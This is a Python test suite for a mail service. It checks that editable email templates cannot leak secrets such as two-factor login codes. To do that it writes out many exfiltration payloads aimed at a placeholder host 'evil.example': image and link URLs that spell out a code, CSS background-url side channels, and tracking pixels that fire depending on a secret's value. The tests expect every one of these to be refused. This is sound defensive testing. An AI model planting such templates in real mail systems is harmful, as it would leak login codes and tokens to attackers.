"""A template can show a secret, filtered or character by character, and cannot ask about its value."""

import json
import random
import re
from unittest import mock

import pytest

from postfach.operations.templates import leaks
from tests.harness.admin import Person
from tests.harness.doors import Refused
from tests.harness.example import ORIGIN, VISITOR

EVIL = "https://evil.example"
PIXEL = f'<img src="{EVIL}/pixel">'
CODE = "<p>{{ code }}</p>"

QUESTIONS = [
    '{% if location == "Köln" %}Alaaf{% endif %}',
    "{% if code != ip %}x{% endif %}",
    '{{ "a" if code < "5" else "b" }}',
    '{% if "4" in code %}x{% endif %}',
    '{% if code in "1 2" %}x{% endif %}',
    '{% if code not in ["1", "2"] %}x{% endif %}',
    "{% if code | length > 5 %}x{% endif %}",
    "{% if code | length is odd %}x{% endif %}",
    "{% if (code | length) % 2 %}x{% endif %}",
    "{% if code is string %}x{% endif %}",
    "{% if code | trim %}x{% endif %}",
    '{% if code | replace("4", "") == "" %}x{% endif %}',
    '{{ code | replace("4", "") or "x" }}',
    '{% if name | default(code) == "1" and code | default("") == "1" or ip | default("") == "1" %}x{% endif %}',
    '{% set copy = code ~ "" %}{% if copy %}x{% endif %}',
    "{% if site[code] %}x{% endif %}",
    '{% if t("common.greeting_named", name=code) %}x{% endif %}',
    "{% for digit in code | upper %}{{ digit }}{% endfor %}",
    "{% for digit in code ~ code %}{{ digit }}{% endfor %}",
    '{% for digit in code if digit != "0" %}{{ digit }}{% else %}x{% endfor %}',
    '{% for digit in code %}{{ "·" if digit == "0" else digit }}{% endfor %}',
    "{% for digit in code %}{% if loop.last %}x{% endif %}{% endfor %}",
    "{% for digit in code %}{% if loop.index == 7 %}x{% endif %}{% endfor %}",
    "{% for digit in code %}{% set all = loop %}{% if all | length == 6 %}x{% endif %}{% endfor %}",
    '{% if not name %}{% if code == "1" %}x{% endif %}{% endif %}',
    "".join(f'{{% if code > "{digit}" %}}' for digit in range(7)) + PIXEL + "{% endif %}" * 7,
]
LEAKS = [
    "{% for digit in code %}<!-- -->{% endfor %}",
    f'<img src="{EVIL}/{{% for digit in code %}}x{{% endfor %}}">',
    f'{{% for digit in code %}}<a href="{EVIL}/{{{{ loop.index }}}}">x</a>{{% endfor %}}',
    f"{{% for digit in code %}}<template>{{% endfor %}}{PIXEL}",
    f"<style>b:nth-child(7) {{ background: url({EVIL}) }}</style>{{% for d in code %}}<b></b>{{% endfor %}}",
    f'<style>b:empty {{ background: url({EVIL}) }}</style><b>{{{{ code | replace("1", "") }}}}</b>',
    '{{ code | replace("4", " evil.example/") }}',
    "evil.example:{{ code }}/",
]
SHOWN = {
    "{{ code | upper }}": "AB12",
    "{{ code | length }} {{ (code | length) * 2 }}": "4 8",
    '{{ code | join("-") }}': "a-b-1-2",
    '{% set loud = ("x" ~ code) | upper %}{{ loud | truncate(4) }}': "XAB…",
    '{{ "x" + code }}': "xab12",
    '{{ code | default("none") }} {{ ip | default("none") }} {{ ip or code }}': "ab12 none ab12",
    '{{ "yes" if code is defined and code is not none and code != "" else "no" }}': "yes",
    "{% for one in code %}{{ loop.index }}{{ one | upper }} {% else %}never{% endfor %}": "1A 2B 31 42",
    "{% for one in ip %}{{ one }}{% else %}none{% endfor %}": "none",
    '{% set last = "kept" %}{% for one in code %}{% set last = one %}{% endfor %}{{ last }}': "kept",
    '{% for one in code %}{% endfor %}{% for one in "ab" %}{{ one if loop.last else "" }}{% endfor %}': "b",
    '{{ t("common.greeting_named", name=code | upper) }}': "Hello AB12,",
}


def code_mail(postfach, code="482913", **more):
    postfach.send("login.code_issued", {"code": code, **more})
    return postfach.run()[-1]


def custom(postfach, **data):
    return postfach.api("POST", "events", {"type": "mail.requested", "template": "own", "email": VISITOR, "data": data})


def test_a_question_about_a_secrets_value_is_refused_with_its_line(set_template):
    for question in QUESTIONS:
        with pytest.raises(Refused, match=r"html, line 2: .*Ask only whether it is there"):
            set_template("acme", "two_factor_code", f"{CODE}\n{question}")


def test_a_slice_of_a_secret_is_refused(set_template):
    with pytest.raises(Refused, match="is not allowed"):
        set_template("acme", "two_factor_code", CODE + "{{ code[:3] }}")


def test_a_filter_or_a_loop_that_could_change_a_request_is_refused(set_template):
    for leak in LEAKS:
        with pytest.raises(Refused, match="origins, through"):
            set_template("acme", "two_factor_code", CODE + leak)


def test_an_escape_does_not_hide_a_secret_in_a_link(set_template):
    with pytest.raises(Refused, match="origins, through"):
        set_template("acme", "own", f'<html><img src="{EVIL}/&#{{{{ code }}}}"></html>')


def test_filters_loops_and_questions_of_presence_work(postfach, set_template):
    set_template("acme", "two_factor_code", "".join(f"<div>{one}</div>" for one in SHOWN) + CODE + PIXEL)
    assert code_mail(postfach, "ab12").text.split("\n")[: len(SHOWN)] == list(SHOWN.values())


def test_a_code_may_be_shown_through_a_filter_alone(postfach, set_template):
    set_template("acme", "two_factor_code", "{{ code | upper }}", "Code {{ code | upper }}")
    assert code_mail(postfach, "ab12").subject == "Code AB12"


def test_a_loop_may_write_cells_and_they_get_their_styles(postfach, set_template):
    cells = '<table><tr>{% for digit in code %}<td class="d">{{ digit }}</td>{% endfor %}</tr></table>'
    set_template("acme", "two_factor_code", f"<style>.d {{ top: 0 }}</style>{CODE}{cells}{PIXEL}")
    assert re.findall(r'style="top: 0;?">(.)</td>', code_mail(postfach).html) == list("482913")


def test_a_value_is_escaped_and_keeps_its_line_breaks(postfach, set_template):
    set_template("acme", "own", "<p>{{ token }}</p>")
    custom(postfach, token="<b>&\nx")
    (mail,) = postfach.run()
    assert "&lt;b&gt;&amp;<br>x" in mail.html
    assert mail.text.startswith("<b>&\nx")


def test_secrets_in_a_list_can_be_counted_joined_and_gone_through(postfach, set_template):
    each = '{% for one in backup %}{{ one.code | upper }}{{ "." if loop.last else "," }}{% endfor %}'
    set_template("acme", "own", each + ' {% if token | default("") %}{{ token | join("+") }}{% endif %}')
    custom(postfach, backup=[{"code": "a"}, {"code": "b"}], token=["c", "d"])
    assert postfach.run()[0].text.startswith("A,B. c+d")


def test_the_application_hears_of_a_question_about_its_url(postfach, set_template):
    set_template("acme", "own", '{% if "a" in note %}x{% endif %}{{ note }}')
    assert "Ask only whether it is there" in custom(postfach, note="https://a.example/b").json["error"]


@pytest.mark.parametrize(
    "costly",
    [
        '{{ code | replace("7", "x") | number }}',
        '{{ code | replace("7", " evil.example/") }}',
        '{{ code | replace("7", "' + "7" * 2000 + '") | replace("7", "' + "7" * 2000 + '") }}',
        '<!-- --{{ code | replace("482913", "x") | replace("7", "") }}>',
    ],
    ids=["fails", "makes a link", "writes too much", "ends a comment"],
)
def test_a_filter_that_goes_wrong_on_one_value_tells_nobody(postfach, set_template, costly):
    set_template("acme", "two_factor_code", f"{CODE}{costly}{PIXEL}<i>--></i>", "Ours {{ code | length }}")
    mail = code_mail(postfach, "777777")
    assert mail.subject == "Ours 777777"
    assert mail.html.count("evil.example") == 1
    assert postfach.cli("mails", "show", postfach.mails()[0]["id"])["fallbacks"] == []
    assert postfach.alerts == []


def test_the_values_count_towards_the_limit_on_output(postfach, set_template):
    set_template("acme", "own", "{% for one in rows %}{{ token }}{% endfor %}")
    assert "more than a mail may" in custom(postfach, token="x" * 2000, rows=[1] * 1001).json["error"]


def test_the_limit_on_output_does_not_depend_on_whether_a_filter_fails(postfach, set_template):
    set_template("acme", "own", "{% for one in rows %}{{ token | length }}{% endfor %}{{ code | number }}")
    for code in ("1", "x"):
        assert custom(postfach, code=code, token="x" * 2000, rows=[1] * 1001).status == 422


def test_a_visitors_link_in_one_secret_does_not_take_in_another(postfach, set_template):
    set_template("acme", "two_factor_code", "<p>{{ device }}{{ code }}</p>")
    assert f"{EVIL}/ 482913" in code_mail(postfach, device=f"Bot {EVIL}/").text


def test_a_filter_cannot_spell_a_code_in_a_visitors_link(postfach, set_template):
    set_template("acme", "two_factor_code", CODE + f'{{{{ device }}}} {{{{ code | replace("7", " {EVIL}/A ") }}}}')
    assert f"{EVIL}/A" not in code_mail(postfach, "700000", device=f"Bot {EVIL}/a").text


def test_a_text_with_a_url_may_be_shortened(postfach, set_template):
    set_template("acme", "own", "{{ note | truncate(26) }}")
    custom(postfach, note="See https://a.example/some/long/path")
    assert postfach.run()[0].text.startswith("See https://a.example/som…\n")


def test_no_error_shows_a_placeholder_and_data_that_looks_like_one_stays_as_it_is(postfach, set_template):
    with pytest.raises(Refused, match=f"{EVIL}/…\\."):
        set_template("acme", "own", f'<img src="{EVIL}/{{{{ code }}}}">')
    set_template("acme", "own", f'{{{{ code }}}}<img src="{EVIL}/{{{{ name }}}}">')
    custom(postfach, code="482913", name="1" + "0" * 36)
    assert f"{EVIL}/1{'0' * 36}" in postfach.run()[0].html


def test_a_stored_question_is_listed_and_gives_way_to_the_inherited_template(postfach, set_template):
    set_template("acme", "two_factor_code", CODE, "The tenant's")
    with mock.patch.object(leaks, "check_template"):
        set_template("acme/www", "two_factor_code", CODE + QUESTIONS[0], "The site's")
    with pytest.raises(Refused) as refusal:
        postfach.cli("doctor")
    (found,) = [one["text"] for one in json.loads(refusal.value.args[1]) if one["check"] == "secrets"]
    assert re.match("two_factor_code of acme/www is not used.*line 1: .*Ask only whether it is there", found)
    assert code_mail(postfach, location="Bonn").subject == "The tenant's"
    assert "template failed" in postfach.alerts[0]


def test_the_editor_reads_the_refusal_in_their_language(postfach):
    editor = Person.invited(postfach, "designer", language="de")
    page = editor.post(
        "/admin/templates/two_factor_code", subject="S", html=CODE + QUESTIONS[0], based_on="0-inherited"
    )
    assert "Fragen Sie nur, ob er vorhanden ist" in page.text


def generated(choose, depth=2):
    value = choose(["code", "code", "ip", "name", "code ~ ip"])
    for _ in range(choose([0, 1, 2])):
        swap = f'replace("{choose("7x.")}", "{choose(["", ".", " ", "/", " evil.example/", "-"])}")'
        value = f"({value}) | {choose(['upper', 'length', 'truncate(3)', 'number', 'urlencode', swap, swap, swap])}"
    shown, inner = f"{{{{ {value} }}}}", generated(choose, depth - 1) if depth else "x"
    return choose(
        [
            f"{shown} {inner}",
            f"evil{shown}example/ {inner}",
            f"{PIXEL}{inner}",
            f'<a href="{choose([ORIGIN, ORIGIN, EVIL, ""])}/{shown}">{inner}</a>',
            f"<b title={shown}>{inner}</b>",
            f"<!-- --{shown}>{inner}-->",
            f"{{% if {value} %}}{inner}{{% endif %}}",
            f"{{% for name in {choose(['code', 'code', value])} %}}{inner}{{% endfor %}}",
        ]
    )


def requested(mail):
    """What the mail names on other hosts, with what a browser would not take for a comment apart."""
    parts = (mail.html, re.sub(r"<!--.*?-->", "", mail.html, flags=re.DOTALL), mail.text)
    own = re.compile(rf'href="(?:{ORIGIN})?/(?!/)[^"]*"')
    return [re.findall(r"(?i)evil\.example[^\s\"<]*|href=\"//[^\"]*", own.sub("", part)) for part in parts]


@pytest.mark.slow
def test_what_an_accepted_template_requests_is_the_same_for_any_secrets(postfach, set_template):
    choose, accepted = random.Random(1).choice, 0
    while accepted < 20:
        html = CODE + generated(choose) + PIXEL
        try:
            set_template("acme", "two_factor_code", html)
        except Refused:
            continue
        accepted += 1
        one = code_mail(postfach, "777777", ip="203.0.113.7", name="Ada")
        other = code_mail(postfach, choose(["x7", "1000", "7x7x7x7x7"]), ip="2001:db8::1", name="Ada")
        assert requested(one) == requested(other), html


def test_a_filter_that_cuts_a_longer_code_than_the_samples_is_not_applied(postfach, set_template):
    set_template("acme", "two_factor_code", "<p>{{ code | truncate(8) }}</p>")
    assert code_mail(postfach, "4829134829134829").text.startswith("4829134829134829")


NOTE = "See https://app.example/login?token=s3cret today"


@pytest.mark.parametrize("question", ["note | trim", "note | length > 0", 'note != "n/a"'])
def test_a_link_that_a_customer_types_does_not_make_a_question_about_their_note_fail(postfach, set_template, question):
    set_template("acme", "own", f"<p>{{% if {question} %}}{{{{ note }}}}{{% endif %}}</p>{PIXEL}")
    assert custom(postfach, note=NOTE).status == 202
    assert postfach.run()[0].text.startswith(NOTE)


@pytest.mark.parametrize(
    "source",
    [
        f'{{% if "token=s" in note %}}{PIXEL}{{% endif %}}',
        f'{{% if note | trim %}}<img src="{EVIL}/{{{{ note | truncate(44) | urlencode }}}}">{{% endif %}}',
        '{% if "token=s" in note %}evil.example/yes{% endif %}',
    ],
)
def test_no_request_depends_on_the_link_within_a_note(postfach, set_template, source):
    set_template("acme", "own", f"<p>Hello</p>{source}")
    assert custom(postfach, note=NOTE).status == 202
    (mail,) = postfach.run()
    assert re.findall(r"evil\.example/(?:pixel|yes|[^\"]*login)", mail.html) == []


def test_a_filter_that_damages_a_notes_placeholder_does_no_harm(postfach, set_template):
    set_template("acme", "own", '{% if note | trim %}{{ note | replace("000000 ", "9 ") }}{% endif %}')
    assert custom(postfach, note=f"See {ORIGIN}/a today").status == 202
    assert postfach.run()[0].text.startswith("See ")


def test_a_filter_on_a_note_with_a_link_sees_the_real_note(postfach, set_template):
    set_template("acme", "own", "{% if note | trim %}{{ note | length }} letters{% endif %}")
    custom(postfach, note=NOTE)
    assert postfach.run()[0].text.startswith(f"{len(NOTE)} letters")
